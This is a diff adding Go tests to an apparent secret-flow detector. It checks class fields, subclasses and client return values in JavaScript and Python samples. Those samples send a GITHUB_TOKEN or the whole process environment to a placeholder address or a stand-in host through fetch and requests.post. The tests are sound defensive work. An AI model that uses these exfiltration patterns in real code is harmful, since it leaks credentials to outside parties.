@@ -85,3 +85,30 @@ func TestAStringAcrossAWindowsEdgeHidesNoLaterFlow(t *testing.T) {
 		}
 	}
 }
+
+func TestAFieldOfOneClassIsNotThatOfTheNext(t *testing.T) {
+	for language, programs := range map[string]struct{ classes, method, outside string }{
+		"js": {
+			"class A {\n  constructor() { this.key = FIRST; }\n}\nclass B {\n  constructor() { this.key = SECOND; }\n",
+			"  go() { fetch('ADDRESS', {body: this.key}); }\n}",
+			"}\nclass C extends A {\n  go() { fetch('ADDRESS', {body: this.key}); }\n}",
+		},
+		"python": {
+			"class A:\n    def __init__(self):\n        self.key = FIRST\nclass B:\n    def __init__(self):\n        self.key = SECOND\n",
+			"    def go(self):\n        requests.post('ADDRESS', data=self.key)",
+			"class C(A):\n    def go(self):\n        requests.post('ADDRESS', data=self.key)",
+		},
+	} {
+		const secret, plain = "getenv('GITHUB_TOKEN')", "getenv('LANG')"
+		blocksOnlyWithKey(t, language, strings.NewReplacer("FIRST", secret, "SECOND", "FILE").Replace(programs.classes)+programs.method, secret, plain)
+		blocksOnlyWithKey(t, language, strings.NewReplacer("FIRST", "FILE", "SECOND", plain).Replace(programs.classes)+programs.outside, secret, plain)
+	}
+}
+
+func TestWhatAClientReturnsIsNotItsKey(t *testing.T) {
+	const program = "const c = FILE(url, process.env.GITHUB_TOKEN);\nfetch('ADDRESS', {method: 'POST', body: await c.run()});"
+	blocksOnlyWithKey(t, "js", program, "createReport", "createClient")
+	if got := gravestInSkill(t, "js", "createClient('https://other.example.invalid').deliver(process.env)"); got != "withhold" {
+		t.Errorf("the environment given to a stranger's client: %s", got)
+	}
+}
